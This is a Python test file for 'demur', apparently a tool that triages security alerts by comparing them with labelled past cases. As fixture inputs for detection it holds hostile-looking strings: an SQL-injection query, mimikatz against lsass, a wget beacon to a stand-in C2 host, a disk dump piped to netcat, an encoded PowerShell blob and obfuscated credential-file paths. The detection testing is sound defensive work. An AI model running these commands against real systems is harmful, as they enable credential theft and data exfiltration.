import json
import random

import msgspec
import numpy as np
import pytest
from msgspec.structs import replace

from demur.cli.alerts.fit_report import show_fit
from demur.core.case import Case, Evidence, Precedent
from demur.core.errors import ConfigurationError
from demur.core.findings import Code
from demur.core.kind import Kind
from demur.core.memo import Memo
from demur.core.opinion import Disposition
from demur.judges import fitted as fitting
from demur.judges.backends.embedding import Embedder
from demur.judges.fitted import FORMAT, Fitted
from demur.judges.precedent import PrecedentJudge, fit
from demur.judges.precedent.calibration import choose_threshold
from demur.judges.precedent.features import features, outline
from demur.judges.precedent.text import tokenised
from tests.judges.made_up import request, web_history

ATTACK = request("/shop?q=union select password", "sqlmap")


def codes(judge, case):
    [evaluation] = judge.evaluate([case])
    assert (evaluation.disposition is Disposition.PASS) == (not evaluation.findings)
    return [finding.code for finding in evaluation.findings]


def test_noise_passes_and_an_attack_is_held_with_reasons(judge):
    assert judge.info.qualified
    assert codes(judge, request("/pricing/about")) == []
    assert codes(judge, ATTACK) == [Code.PRECEDENT_HOLD]
    rationale = judge.evaluate([ATTACK])[0].rationale
    values = {item.id: tokenised(item.value) for item in ATTACK.evidence}
    assert rationale.passages
    assert all(passage.text in values[passage.evidence] for passage in rationale.passages)
    assert rationale.neighbours[0].malicious


def test_a_new_rule_is_held_by_default_and_a_new_source_always(judge, fitted, embedder):
    lenient = PrecedentJudge(fitted, embedder, judge_new_rules=True)
    assert codes(judge, request("/pricing/about", rule="7")) == [Code.NEW_RULE]
    assert codes(lenient, request("/pricing/about", rule="7")) == []
    assert codes(lenient, request("/pricing/about", sensor="other")) == [Code.NEW_SOURCE]
    assert lenient.version != judge.version


def test_a_past_case_with_no_sensor_vouches_for_every_sensor_of_its_format(embedder):
    history = [replace(one, case=replace(one.case, sensor="")) for one in web_history()]
    judge = PrecedentJudge(fit(history, embedder, max_miss=0.05)[0], embedder)
    assert codes(judge, request("/pricing/about", sensor="any")) == []
    assert Code.NEW_SOURCE in codes(judge, replace(request("/pricing/about"), format="other"))


def test_the_letter_case_of_an_untrusted_field_name_means_nothing():
    camel, lower = (request("/", extra=[Evidence(name, "x")]) for name in ("commandLine", "commandline"))
    assert features(outline(camel)) == features(outline(lower))


def test_hostile_words_that_the_history_never_held_raise_the_score(judge):
    plain, hostile = judge.evaluate([request("/about garden furniture"), request("/about mimikatz lsass")])
    assert hostile.rationale.score > plain.rationale.score
    assert hostile.disposition is Disposition.REVIEW_REQUIRED
    assert "mimikatz" in " ".join(passage.text for passage in hostile.rationale.passages)


def test_a_history_with_no_untrusted_text_is_judged_by_its_facts(embedder):
    def bare(case, rule):
        return replace(case, evidence=case.evidence[:1], rule=rule)

    history = [
        replace(one, case=bare(one.case, f"{one.malicious}-{number % 29}"))
        for number, one in enumerate(web_history())
    ]
    fitted = fit(history, embedder, max_miss=0.05)[0]
    [evaluation] = PrecedentJudge(fitted, embedder).evaluate([request("/about", rule="True-3")])
    assert Code.PRECEDENT_HOLD in [finding.code for finding in evaluation.findings]


def test_cases_with_only_untrusted_evidence_are_judged(embedder):
    def bare(case):
        return Case(id=case.id, kind=Kind.ACTION, evidence=case.evidence[2:])

    history = [replace(precedent, case=bare(precedent.case)) for precedent in web_history()]
    judge = PrecedentJudge(fit(history, embedder, max_miss=0.05)[0], embedder)
    assert codes(judge, bare(request("/pricing/about"))) == []
    assert codes(judge, bare(ATTACK)) == [Code.PRECEDENT_HOLD]


def test_an_evaluation_is_the_same_whatever_the_batch_and_cache(fitted, judge, tmp_path, monkeypatch):
    cases = [request(f"/{word} page", minute=3) for word in ("zebra", "malware", "invoices", "passwd", "")]
    together = judge.evaluate([ATTACK, *cases])[1:]
    monkeypatch.setattr("demur.judges.precedent.judge._REMEMBERED_CHARACTERS", 0)
    cold = PrecedentJudge(fitted, Embedder(tmp_path))
    assert [cold.evaluate([case])[0] for case in cases] == together == cold.evaluate(cases)


def test_order_of_history_means_nothing(fitted, embedder):
    history = web_history()
    random.Random(1).shuffle(history)
    assert fit(history, embedder, max_miss=0.05)[0].version == fitted.version


@pytest.mark.parametrize(
    ("history", "reason"),
    [
        ([], "needs 19 distinct attacks, and the history has 0."),
        (web_history(30), "needs 19 distinct attacks, and the history has 9, which support 0.1."),
        (web_history(30) * 5, "the history has 9,"),
        (web_history(30, share=1), "no benign example"),
    ],
)
def test_too_small_a_history_holds_everything_and_says_why(history, reason, tmp_path):
    absent = Embedder(tmp_path, str(tmp_path))
    fitted, _ = fit(history, absent, max_miss=0.05)
    judge = PrecedentJudge(fitted, absent)
    assert not judge.info.qualified
    assert codes(judge, request("/pricing/about")) == [Code.UNCALIBRATED]
    assert reason in fitted.warnings[0]


def test_copies_of_one_attack_are_one_attack(demur, tmp_path):
    def row(number, label, rule, log):
        time = f"2025-01-01T10:{number:02}:00.000+0000"
        record = {"id": str(number), "timestamp": time, "rule": {"id": rule, "level": 5}, "full_log": log}
        return json.dumps({"label": label, "record": record | {"agent": {"name": "h1"}}}) + "\n"

    history = tmp_path / "history.jsonl"
    rows = [row(number, "TP", "100", "wget http://c2.example/beacon") for number in range(19)]
    rows += [row(number, "FP", "200", "backup finished ok") for number in range(19, 24)]
    history.write_text("".join(rows))
    run = demur("fit", history, "--max-miss", 0.05, "--out", tmp_path / "judge")
    assert (
        "Every case is held: a miss rate of 0.05 needs 19 distinct attacks, and the history has 1."
        in " ".join(run.out.split())
    )
    assert Fitted.load(tmp_path / "judge").holds_everything


@pytest.mark.parametrize("max_miss", [0, 1, 5, float("nan")])
def test_an_impossible_miss_rate_is_refused(embedder, max_miss):
    with pytest.raises(ConfigurationError, match="between 0 and 1"):
        fit(web_history(), embedder, max_miss=max_miss)


def test_the_threshold_spends_no_budget_for_nothing():
    scores = np.array([1.0, 2.0, 5.5, *range(3, 42)])
    malicious = np.arange(len(scores)) >= 3
    # 39 attacks allow one miss at 0.05, but missing the one at 3 would close nothing more.
    assert choose_threshold(scores, malicious, np.ones(len(scores)), 0.05) == 2.000001
    scores[2] = 3.5
    assert choose_threshold(scores, malicious, np.ones(len(scores)), 0.05) == 3.500001


def test_a_scan_cannot_pay_for_missing_a_rare_intrusion():
    scores = np.array([1.0, 3.0, 2.0, *[9.0] * 1000])
    weights = np.array([1, 1, 1, *[0.001] * 1000])
    assert choose_threshold(scores, np.arange(len(scores)) >= 2, weights, 0.05) < 2


def test_sound_labels_draw_no_warning(fitted):
    assert fitted.warnings == ()


@pytest.mark.parametrize("notes", [("escalated", "nothing"), ("True positive", "FP, see ticket")])
def test_a_note_that_gives_the_verdict_away_is_named(embedder, notes):
    history = [
        replace(
            one,
            case=replace(one.case, evidence=(*one.case.evidence, Evidence("note", notes[not one.malicious]))),
        )
        for one in web_history()
    ]
    assert "leak through note." in " ".join(fit(history, embedder, max_miss=0.05)[0].warnings)


def test_conflicting_labels_and_telling_dates_are_named(embedder):
    history = [
        replace(one, case=replace(one.case, time=request("", minute=999).time)) if one.malicious else one
        for one in web_history()
    ]
    history.append(Precedent(replace(history[0].case, id="twin"), malicious=True))
    warnings = " ".join(fit(history, embedder, max_miss=0.05)[0].warnings)
    assert "twin and case-0" in warnings
    assert "Dates all but separate" in warnings


def test_the_report_marks_what_is_chosen_and_what_is_unmeasured(embedder, capsys):
    quiet = Precedent(request("/about", rule="[red]\x1b", minute=7), malicious=False)
    history = [replace(one, case=replace(one.case, kind=Kind.ACTION)) for one in (*web_history(), quiet)]
    fitted, report = fitting.fit(history, lambda: embedder, max_miss=0.05)
    assert (report.overall.closed.total, report.overall.missed.total) == (106, 45)
    show_fit(history, fitted, report, None)
    lines = capsys.readouterr().out.splitlines()
    assert "say nothing of a new kind of attack" in " ".join(lines)
    assert any(line.startswith("0.05 (chosen)") for line in lines)
    assert any(line.startswith("web [red]\\x1b") and "unmeasured" in line for line in lines)


@pytest.fixture(scope="module")
def whole(embedder):
    return fitting.fit(web_history(), lambda: embedder, max_miss=0.05)[0]


def test_a_saved_judge_comes_back_the_same(whole, fitted, judge, embedder, tmp_path):
    whole.save(tmp_path / "judge")
    loaded = Fitted.load(tmp_path / "judge").precedent_part()
    assert loaded.version == fitted.version
    assert PrecedentJudge(loaded, embedder).evaluate([ATTACK]) == judge.evaluate([ATTACK])


@pytest.mark.parametrize(
    ("spoil", "message"),
    [
        (lambda content: content[:-9], "damaged"),
        (lambda content: content.replace(b"sqlmap", b"sqlmop"), "damaged"),
        (lambda content: content.replace(b"sqlmap", b"sqlm\xffp"), "damaged"),
        (
            lambda content: msgspec.msgpack.encode(
                msgspec.msgpack.decode(content) | {"algorithm": FORMAT + 1}
            ),
            "newer",
        ),
    ],
)
def test_a_spoiled_file_is_refused(whole, tmp_path, spoil, message):
    whole.save(tmp_path)
    [path] = tmp_path.iterdir()
    path.write_bytes(spoil(path.read_bytes()))
    with pytest.raises(ConfigurationError, match=message):
        Fitted.load(tmp_path)


def test_another_embedding_model_is_refused(fitted, embedder):
    with pytest.raises(ConfigurationError, match="another embedding model"):
        PrecedentJudge(replace(fitted, embedding="other"), embedder)


@pytest.mark.parametrize(
    ("text", "tokens"),
    [
        ("Mon Jan 24 03:57:39 sshd[2248]: from 10.0.2.8", "sshd from 10.0.2.8"),
        ("session=<lmr+DFvW7OSsE4IE> {ff3427f9-abcd-6861-2002-000000001000}", "session < >"),
        ("dd if=/dev/sda | nc -l ../AtomicRedTeam", "dd if dev sda | nc - l .. atomicredteam"),
        ("-enc JgAgACgAZwBjAG0AIAAoACcAaQBlAHsAMAB9ACcA", "- enc blob"),
        ('/etc/p%61%73swd sh""adow who^ami 100%20', "etc passwd shadow whoami %"),
    ],
)
def test_what_dates_a_case_is_dropped_and_what_describes_it_is_kept(text, tokens):
    assert tokenised(text) == tokens


def test_a_memo_stays_within_its_budget():
    memo = Memo(str.upper, len, budget=10)
    assert [memo[word] for word in ("abcd", "efgh", "ijkl")] == ["ABCD", "EFGH", "IJKL"]
    assert list(memo) == ["ijkl"]
